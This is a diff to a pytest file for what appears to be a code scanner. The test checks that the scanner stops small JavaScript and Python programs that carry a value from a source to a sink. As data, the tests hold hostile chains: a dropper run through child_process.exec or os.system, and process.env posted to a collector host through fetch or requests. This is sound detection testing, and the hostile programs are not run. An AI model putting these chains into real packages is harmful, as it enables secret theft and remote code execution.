@@ -1,7 +1,8 @@
 """Small programs that each carry a value from SOURCE to SINK by another part of the language or its library.
 
 The real interpreter shows, with a harmless value, that each does. The scan must then stop the same program with a
-hostile source and sink, which is never run. A title that ends in "(lost)" marks a route that is known to pass.
+hostile source and sink, which is never run. A title that ends in "(lost)" marks a route that is known to pass,
+and one that ends in "(loses modules)" a route that is known to pass only when its value is a module.
 """
 
 import json
@@ -27,6 +28,8 @@ class Language:
     preamble: str
     probe: str
     chains: dict
+    module_probe: tuple
+    module_chain: tuple
 
 
 LANGUAGES = {
@@ -39,6 +42,8 @@ LANGUAGES = {
             "command": (DROPPER, "require('child_process').exec"),
             "environment": ("JSON.stringify(process.env)", f"body => fetch({COLLECTOR}, {{method: 'POST', body}})"),
         },
+        ("require('fs')", "fs => fs.writeSync(2, 'arr' + 'ived')"),
+        ("require('child_process')", f"processes => processes.exec({DROPPER})"),
     ),
     "python": Language(
         "wheel",
@@ -52,6 +57,8 @@ LANGUAGES = {
                 f"lambda body: __import__('requests').post({COLLECTOR}, data=body)",
             ),
         },
+        ("__import__('os')", "lambda os: os.write(2, b'arr' + b'ived')"),
+        ("__import__('os')", f"lambda os: os.system({DROPPER})"),
     ),
 }
 
@@ -65,32 +72,46 @@ def filled(language, program, source, sink):
     return language.preamble.format(sink=sink) + program.replace("SOURCE", source)
 
 
+def carries(name, program, source, sink, folder):
+    script = folder / Path(LANGUAGES[name].main).name
+    script.write_text(filled(LANGUAGES[name], program, source, sink))
+    command = ["node", script] if name == "javascript" else [sys.executable, "-S", script]
+    return b"arrived" in subprocess.run(command, cwd=folder, capture_output=True, timeout=60).stderr
+
+
+def passing(name, source, sink, binary, folder):
+    language = LANGUAGES[name]
+    manifest = [("package.json", '{"name": "demo", "version": "1.0.0"}')] if name == "javascript" else []
+    headers = {"ecosystem": language.ecosystem, "expect": "stop"}
+    cases = {
+        title: txtar.Case(title.split()[0], headers, [*manifest, (language.main, filled(language, text, source, sink))])
+        for title, text in programs(name).items()
+    }
+    command = [binary, "scan", "--format", "jsonl", "--no-cache", *txtar.pack(cases.values(), folder)]
+    reports = map(json.loads, subprocess.run(command, cwd=folder.parent, stdout=subprocess.PIPE).stdout.splitlines())
+    return {title for title, report in zip(cases, reports, strict=True) if report["verdict"] not in txtar.STOPPED}
+
+
 @pytest.mark.parametrize("name", LANGUAGES)
 def test_each_program_carries_its_value(name, tmp_path):
-    language = LANGUAGES[name]
-    script = tmp_path / Path(language.main).name
-    silent = []
-    for title, program in programs(name).items():
-        script.write_text(filled(language, program, "'a marked value'", language.probe))
-        command = ["node", script] if name == "javascript" else [sys.executable, "-S", script]
-        if b"arrived" not in subprocess.run(command, cwd=tmp_path, capture_output=True, timeout=60).stderr:
-            silent.append(title)
-    assert silent == []
+    probe = ("'a marked value'", LANGUAGES[name].probe)
+    assert [title for title, text in programs(name).items() if not carries(name, text, *probe, tmp_path)] == []
 
 
 @pytest.mark.parametrize("name", LANGUAGES)
 def test_hostile_chains_are_stopped_on_every_route_that_is_not_marked(name, binary, tmp_path):
-    language = LANGUAGES[name]
-    manifest = [("package.json", '{"name": "demo", "version": "1.0.0"}')] if name == "javascript" else []
-    titles, cases = [], []
-    for title, program in programs(name).items():
-        for chain, (source, sink) in language.chains.items():
-            files = [*manifest, (language.main, filled(language, program, source, sink))]
-            titles.append(title)
-            cases.append(
-                txtar.Case(f"{title.split()[0]}-{chain}", {"ecosystem": language.ecosystem, "expect": "stop"}, files)
-            )
-    command = [binary, "scan", "--format", "jsonl", "--no-cache", *txtar.pack(cases, tmp_path)]
-    reports = map(json.loads, subprocess.run(command, cwd=tmp_path, stdout=subprocess.PIPE).stdout.splitlines())
-    lost = {title for title, report in zip(titles, reports, strict=True) if report["verdict"] not in txtar.STOPPED}
-    assert lost == {title for title in titles if title.endswith("(lost)")}
+    lost = set()
+    for title, chain in LANGUAGES[name].chains.items():
+        lost |= passing(name, *chain, binary, tmp_path / title)
+    assert lost == {title for title in programs(name) if title.endswith("(lost)")}
+
+
+@pytest.mark.parametrize("name", LANGUAGES)
+def test_a_module_runs_no_dropper_unseen_on_a_route_that_can_carry_it(name, binary, tmp_path):
+    language, texts = LANGUAGES[name], programs(name)
+    lost = {
+        title
+        for title in passing(name, *language.module_chain, binary, tmp_path / "module")
+        if not title.endswith("(lost)") and carries(name, texts[title], *language.module_probe, tmp_path)
+    }
+    assert lost == {title for title in texts if title.endswith("(loses modules)")}
